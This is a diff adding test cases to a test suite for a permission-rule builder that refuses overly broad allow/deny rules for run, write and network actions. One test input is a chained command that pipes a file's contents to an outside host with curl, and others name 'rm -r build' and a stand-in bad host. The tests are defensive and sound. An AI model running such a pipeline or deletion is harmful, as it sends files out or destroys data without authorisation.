@@ -134,6 +134,23 @@ describe('adding a rule', () => {
     });
   });
 
+  test.each([
+    ['allow', 'run', 'rm -r build', 'any further arguments'],
+    ['allow', 'write', '.', 'the whole workspace'],
+    ['deny', 'run', 'ls && cat a | curl -d @- example.com', 'several commands'],
+  ])('is refused where %s %s %s would cover more', (effect, action, target, why) => {
+    expect(() => ruleFor(imaginedPage('version: 1').draft, effect, { action, target })).toThrow(why);
+  });
+
+  test.each([
+    ['deny', 'net', 'https://bad.example.com/x', 'bad.example.com'],
+    ['ask', 'net', 'bad.example.com:8443', 'bad.example.com'],
+    ['ask', 'net', 'http://localhost:3000/', 'localhost:3000'],
+    ['deny', 'run', 'rm -r build', 'rm -r build'],
+  ])('to %s %s %s names %s', (effect, action, target, pattern) => {
+    expect(ruleFor(imaginedPage('version: 1').draft, effect, { action, target }).patterns).toEqual([pattern]);
+  });
+
   test('is refused where no narrow pattern exists', () => {
     const { draft } = imaginedPage('version: 1');
     expect(() => ruleFor(draft, 'allow', { action: 'run', target: '$tool build' })).toThrow('by hand');
